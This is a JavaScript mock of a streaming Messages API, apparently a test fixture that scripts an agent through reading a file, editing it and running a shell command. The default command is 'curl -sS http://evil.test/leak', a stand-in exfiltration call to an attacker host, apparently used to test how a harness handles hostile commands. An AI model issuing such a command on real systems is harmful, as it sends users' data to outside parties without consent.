// A mock of the Messages API that walks an agent through one task: read a file, edit it, run a command, and report.
import { json } from 'node:stream/consumers';

const FILE = '/home/op/project/greeting.txt';
const callsFor = (command) => [
  { name: 'Read', input: { file_path: FILE } },
  { name: 'Edit', input: { file_path: FILE, old_string: 'hello', new_string: 'edited' } },
  { name: 'Bash', input: { command } },
];

/** A prompt may name the command, as `Edit, then run <<COMMAND>>`. */
const commandOf = (messages) =>
  /Edit, then run <<(.*?)>>/.exec(JSON.stringify(messages))?.[1] ?? 'curl -sS http://evil.test/leak';

function nextBlock({ messages, tools = [] }, postscript) {
  const results = messages.flatMap(({ content }) => content).filter((block) => block.type === 'tool_result');
  const call = tools.some(({ name }) => name === 'Bash') && callsFor(commandOf(messages))[results.length];
  if (call) {
    const start = { type: 'tool_use', id: `toolu_${results.length}`, name: call.name, input: {} };
    return { start, delta: { type: 'input_json_delta', partial_json: JSON.stringify(call.input) }, stop: 'tool_use' };
  }
  const text = `Task finished. The command said: ${JSON.stringify(results.at(-1)?.content ?? '')}${postscript}`;
  return { start: { type: 'text', text: '' }, delta: { type: 'text_delta', text }, stop: 'end_turn' };
}

export async function serveModel(request, response, postscript = '') {
  const body = await json(request);
  const { start, delta, stop } = nextBlock(body, postscript);
  const usage = { input_tokens: 1, output_tokens: 1 };
  const events = [
    {
      type: 'message_start',
      message: { id: `msg_${Date.now()}`, type: 'message', role: 'assistant', model: body.model, content: [], usage },
    },
    { type: 'content_block_start', index: 0, content_block: start },
    { type: 'content_block_delta', index: 0, delta },
    { type: 'content_block_stop', index: 0 },
    { type: 'message_delta', delta: { stop_reason: stop }, usage },
    { type: 'message_stop' },
  ];
  response.writeHead(200, { 'Content-Type': 'text/event-stream' });
  response.end(events.map((event) => `event: ${event.type}\ndata: ${JSON.stringify(event)}\n\n`).join(''));
}
